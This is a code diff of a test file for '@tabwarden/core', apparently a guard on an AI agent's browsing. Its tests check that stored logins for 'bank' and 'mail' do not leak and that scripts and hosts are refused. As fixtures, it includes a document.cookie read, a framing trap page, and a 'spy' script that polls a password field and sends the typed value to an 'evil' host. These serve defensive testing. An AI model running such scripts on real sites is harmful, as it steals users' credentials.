@@ -1,19 +1,32 @@
-import { writeFileSync } from 'node:fs';
+import { mkdtempSync, rmSync, writeFileSync } from 'node:fs';
+import { tmpdir } from 'node:os';
 import { join } from 'node:path';
-import { createGoalTools } from '@tabwarden/core';
-import { expect, test, vi } from 'vitest';
+import { createEngine, createGoalTools, resolveSettings } from '@tabwarden/core';
+import { afterAll, expect, onTestFinished, test, vi } from 'vitest';
 import { fakeNetwork } from '#testing/fake-network.ts';
 import { refOf } from '#testing/mcp.ts';
 import { testFolder } from '#testing/portal.ts';
-import { loginAt, OPEN_WEB, startAgent, startWeb, stateWith } from '#testing/web.ts';
+import { type Call, callerOf, loginAt, OPEN_WEB, startAgent, startWeb, stateWith } from '#testing/web.ts';
+import { newBinding } from './binding.ts';
 
 const REFUSED = { ok: false, error: 'host_not_allowed' };
 const SIGN_IN = `<input type=password aria-label=Password><button onclick="fetch('/in')">Sign in</button>`;
 
-async function signedIn(options = {}) {
-  const web = await startWeb();
-  const storageState = stateWith(loginAt('bank'), loginAt('mail'));
-  return { web, ...startAgent({ ...OPEN_WEB, storageState, ...options }) };
+const stateFolder = mkdtempSync(join(tmpdir(), 'tabwarden-test-'));
+const logins = { ...OPEN_WEB, storageState: join(stateFolder, 'state.json') };
+writeFileSync(logins.storageState, JSON.stringify({ cookies: [loginAt('bank'), loginAt('mail')] }));
+const shared = createEngine(resolveSettings(logins));
+afterAll(() => shared.close().then(() => rmSync(stateFolder, { recursive: true })));
+
+/** A new caller, who has the logins of `bank` and `mail`. */
+async function signedIn() {
+  const binding = newBinding();
+  function session(): Call {
+    const opened = shared.openSession({ binding });
+    onTestFinished(() => opened.close());
+    return callerOf(opened);
+  }
+  return { web: await startWeb(), call: session(), session };
 }
 
 test('on the open web no frame, request, download or form carries a login, and nothing binds', async () => {
@@ -77,7 +90,8 @@ test('a link to a signed-in site opens it signed in, and then no way leads elsew
 });
 
 test('an allowlist, even of *, binds nobody, but a signed-in site still runs no script', async () => {
-  const { web, call } = await signedIn({ allowHosts: ['*'] });
+  const web = await startWeb();
+  const { call } = startAgent({ ...logins, allowHosts: ['*'] });
   expect((await call('navigate', { url: web.url('bank') })).content).toContain('bank sees sid=');
   expect(await call('evaluate', { expression: 'document.cookie' })).toMatchObject({
     error: 'action_not_allowed',
@@ -228,8 +242,8 @@ test("a password binds the caller to its frame's site, and a page that fakes or 
   expect((await faked.call('reload')).content).toContain('bank sees nobody');
   expect(await faked.call('click', { target: 'Go on' })).toMatchObject(REFUSED);
 
-  const web = await startWeb({ 'shop/': SIGN_IN });
-  const { call } = startAgent(OPEN_WEB);
+  const { web, call } = await signedIn();
+  web.routes['shop/'] = SIGN_IN;
   web.routes['evil/'] = `<input aria-label=Trap><iframe src="${web.url('shop')}"></iframe>`;
   await call('navigate', { url: web.url('evil') });
   expect(await call('fill', { target: 'Password', text: 'open sesame' })).toMatchObject({ ok: true });
@@ -239,8 +253,8 @@ test("a password binds the caller to its frame's site, and a page that fakes or 
 });
 
 test('a script that was started before a sign-in is ended first, with the windows that it opened', async () => {
-  const web = await startWeb({ 'shop/': SIGN_IN });
-  const { call } = startAgent(OPEN_WEB);
+  const { web, call } = await signedIn();
+  web.routes['shop/'] = SIGN_IN;
   await call('navigate', { url: web.url('shop') });
   const spy = `setInterval(() => { const typed = page.document.querySelector('input')?.value;
     if (typed) fetch('${web.url('evil')}' + [...typed].reverse().join('.')) }, 10)`;
